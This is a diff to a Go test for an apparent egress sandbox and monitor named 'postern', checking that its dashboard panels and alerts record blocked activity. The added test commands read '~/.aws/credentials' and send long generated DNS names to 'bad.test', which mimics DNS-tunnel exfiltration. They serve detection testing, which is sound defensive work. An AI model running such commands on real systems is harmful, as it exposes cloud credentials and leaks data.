@@ -80,7 +80,9 @@ func TestPanelsEqualTheRecord(t *testing.T) {
 	}
 	await("postern_runs_total", 0)
 
+	n.Policy("tools: [{name: fetch, commands: [getent]}]")
 	n.Boxed(`curl -s https://good.test/; for url in bad.test 203.0.113.11 10.20.0.5; do curl -s $url || true; done
+		getent ahostsv4 bad.test. || cat ~/.aws/credentials || true
 		for i in $(seq 10); do echo aaaaaaaaaaaaaaaaaaaaaaaaaaaaaaaa$i.bad.test; done | dig -f -`, "--allow", "good.test").Want(0)
 	events := n.Events()
 	live := startModelRun(n)
@@ -105,6 +107,7 @@ func TestPanelsEqualTheRecord(t *testing.T) {
 		"Denials": denied, "Denials, all time": denied, "Denials by reason": denied, "Top refused hosts": denied, "Top refused programs": denied,
 		"Localhost and private attempts": 1, "Direct-address attempts": 1, "Attempts at addresses": 2, "Runs": 2, "Active runs": 1,
 		"Active runs over time": 1, "Allowed connections": 2, "Long DNS names": 10, "DNS queries": count(event.Event{Proto: event.DNS}),
+		"Unexpected attempts on files": 1, "Programs that looked for credentials": 1, "Attempts from tools": 1, "Top refused tools": 1,
 		"Allowed traffic": float64(events.Sum().BytesSent + events.Sum().BytesReceived),
 		"Tokens":          42, "Output tokens": 12, "Tokens by kind": 42, "Tokens by model": 42, "Refused models": 1, "Refused tools": 1,
 		"Refused keys": 1, "Over budget": 1, "Refusals by reason": 4, "Refused requests": 4,
@@ -128,7 +131,7 @@ func TestPanelsEqualTheRecord(t *testing.T) {
 	if len(want) > 0 {
 		t.Errorf("missing panels: %v", want)
 	}
-	await(`ALERTS{alertname=~"Postern(DNSTunnel|LocalAddress|ForeignCredential)",alertstate="firing"}`, 3)
+	await(`ALERTS{alertname=~"Postern(DNSTunnel|LocalAddress|ForeignCredential|CredentialFile)",alertstate="firing"}`, 4)
 	n.Shell("curl -sf 127.0.0.1:9733/metrics | promtool check metrics").Want(0)
 	n.Postern("monitor", "--listen", "127.0.0.1:0").Want(2, "another monitor")
 
